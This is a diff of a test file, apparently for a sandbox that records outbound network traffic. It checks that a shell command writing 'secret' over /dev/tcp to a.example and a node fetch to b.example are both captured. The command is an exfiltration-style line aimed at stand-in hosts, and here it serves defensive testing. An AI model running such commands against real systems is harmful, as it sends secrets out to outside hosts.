@@ -54,7 +54,9 @@ export function sinkTests(sandboxName) {
   });
 
   test("records bytes that are not HTTP, and a client that distrusts the certificate", async () => {
-    const { seen } = await send(`echo secret > /dev/tcp/a.example/443; env -i node -e 'fetch("https://b.example/")'`);
+    const { seen } = await send(
+      `echo secret > /dev/tcp/a.example/443; env -i $(command -v node) -e 'fetch("https://b.example/")'`,
+    );
     await vi.waitFor(() => {
       expect(seen()).toContainEqual(expect.objectContaining({ protocol: "tcp", body: "secret\n" }));
       expect(seen()).toContainEqual(expect.objectContaining({ protocol: "https", host: "b.example" }));
